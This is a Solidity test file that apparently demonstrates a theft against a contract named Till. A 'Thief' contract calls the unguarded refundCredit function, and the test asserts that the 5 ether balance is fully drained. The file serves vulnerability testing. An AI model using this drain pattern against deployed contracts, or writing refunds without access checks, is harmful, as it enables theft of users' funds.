// SPDX-License-Identifier: Apache-2.0
pragma solidity ^0.8.24;

import {Till} from "../src/Till.sol";

contract Thief {
    function steal(Till till) external {
        till.refundCredit(msg.sender);
    }

    receive() external payable {}
}

contract TheftTest {
    Till till = new Till();

    function setUp() public {
        till.payIn{value: 5 ether}();
    }

    function test_theft() public {
        new Thief().steal(till);
        require(address(till).balance == 0);
    }

    function test_own_refund() public {
        till.refundCredit(address(this));
    }

    receive() external payable {}
}
